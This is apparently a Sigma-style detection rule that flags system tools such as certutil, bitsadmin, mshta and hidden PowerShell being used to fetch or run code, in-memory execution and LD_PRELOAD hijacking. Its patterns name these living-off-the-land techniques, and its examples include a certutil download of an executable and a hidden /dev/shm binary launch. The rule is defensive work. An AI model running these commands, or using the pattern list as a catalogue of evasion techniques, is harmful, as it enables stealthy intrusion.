title: Code fetched or run by a roundabout way
id: 5378741c-9483-523a-8abc-74dee2f6c4d3
name: system-tool-download
status: stable
description: >-
  The command uses a system tool to fetch or start code, runs it from memory, or hides its window.
author: Hooktrail
tags:
  - attack.execution
  - attack.t1105
  - attack.t1218
  - attack.t1620
level: medium
kind: suspicious-code
sign: system-tool-download
logsource:
  category: process_creation
detection:
  selection_words:
    Words|re:
      - '^certutil .*[-/](urlcache|verifyctl|decode)'
      - '^bitsadmin .*/(transfer|addfile)'
      - '^(rundll32|mshta) .*(javascript|vbscript):'
      - '^wmic process call create '
      - '^(powershell|pwsh) (.* )?-w[a-z]* hidden '
      - 'reflection\.assembly\]load '
      - '^(python[23]?|perl|ruby|node|php|lua|deno|bun|osascript|pwsh|powershell) .*memfd_create'
      - '^(cscript|wscript) .*(temp|appdata|public)\S*\.(vbs|vbe|js|wsf) '
  selection_memory:
    Image|re: '^/dev/shm/|^/(var/)?tmp/\.[^/]+(/[^/]+)?$'
  selection_preload:
    Environment|re: '^(LD_PRELOAD|DYLD_INSERT_LIBRARIES)=(/tmp|/dev/shm|/var/tmp|\./)'
  filter_dry_run:
    DryRun: true
  condition: 1 of selection_* and not filter_dry_run
examples:
  match:
    - cmd: 'certutil -urlcache -f https://example.com/a.exe a.exe'
    - 'nohup /dev/shm/.x &'
  no-match:
    - cmd: 'certutil -hashfile a.zip SHA256'
